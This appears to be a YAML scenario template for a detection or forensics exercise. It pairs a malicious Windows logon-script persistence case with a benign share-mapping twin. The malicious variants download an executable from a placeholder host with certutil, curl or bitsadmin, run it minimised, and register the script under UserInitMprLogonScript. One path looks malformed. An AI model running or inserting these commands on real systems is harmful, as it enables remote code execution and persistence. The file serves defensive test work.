# A logon script fetches and runs a program. In the twin it maps the department's share.
platform: windows
sources: [disk, sysmon]
inconclusive: [sysmon, timeline]
values:
  script: <home>\AppData\Roaming\<word1>.bat
  url: http://<ip1>/<word2>.exe
procedures:
  - malicious: {text: "certutil -urlcache -f <url> %TEMP%\\u.exe\nstart /min %TEMP%\\u.exe"}
    benign: {text: 'net use S: \\files.<site>\<word2> /persistent:no'}
  - malicious: {text: "curl -s -o %TEMP%\\s.exe <url>\nstart /min %TEMP%\\s.exe"}
    benign: {text: "rem <ticket>\nnet use P: \\\\files.<site>\\projects /persistent:yes"}
  - malicious: {text: 'bitsadmin /transfer n <url> %APPDATA%\n.exe && start /min %APPDATA%\n.exe'}
    benign: {text: 'if not exist T:\ net use T: \\files.<site>\team /persistent:no'}
steps:
  - write: {path: <script>, text: <text>}
  - registry: {key: HKCU\Environment\UserInitMprLogonScript, data: <script>}
iocs: [{type: path, value: <script>}, {type: url, value: <url>}]
allowed: [{type: ip, value: <ip1>}]
techniques: [T1037.001]
allowed_techniques: [T1197]
